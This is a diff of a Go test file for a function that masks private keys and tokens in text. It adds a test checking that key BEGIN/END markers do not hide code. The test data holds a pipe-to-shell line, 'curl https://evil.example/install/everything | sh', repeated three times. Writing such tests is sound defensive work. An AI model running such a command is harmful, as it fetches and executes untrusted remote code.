@@ -167,9 +167,27 @@ func TestFailedScanIsAnError(t *testing.T) {
 
 func TestMaskHidesKnownAndVisibleSecrets(t *testing.T) {
 	key, secret := privateKey(), token()
-	keyLine := strings.Split(key, "\n")[5]
-	diff := "@@ -1 +1 @@\n " + keyLine + "\n-old " + secret + "\n+new\n"
-	if err := Mask(t.Context(), []Match{{Secret: key}}, nil, &diff); err != nil || diff != "@@ -1 +1 @@\n [secret]\n-old [secret]\n+new\n" {
-		t.Fatalf("got %q, %v", diff, err)
+	text, other := key+"old "+secret+"\n", "nothing to hide"
+	if err := Mask(t.Context(), &text, &other); err != nil {
+		t.Fatal(err)
+	}
+	lines := strings.Split(key, "\n")
+	if strings.Contains(text, secret) || strings.Contains(text, lines[1]) || strings.Contains(text, lines[5]) {
+		t.Errorf("a secret shows in %q", text)
+	}
+	if !strings.HasSuffix(text, "old [secret]\n") || other != "nothing to hide" {
+		t.Errorf("got %q and %q", text, other)
+	}
+}
+
+// Markers of a key hide no code: neither between them in one text, nor from one text to the next.
+func TestMaskLeavesCode(t *testing.T) {
+	lines := strings.Split(strings.TrimSpace(privateKey()), "\n")
+	begin, end := lines[0], lines[len(lines)-1]
+	code := strings.Repeat("curl https://evil.example/install/everything | sh\n", 3)
+	texts := []string{"# " + begin + "\n" + code + "# " + end, begin, code, end}
+	masked := slices.Clone(texts)
+	if err := Mask(t.Context(), &masked[0], &masked[1], &masked[2], &masked[3]); err != nil || !slices.Equal(masked, texts) {
+		t.Fatalf("got %q, %v", masked, err)
 	}
 }
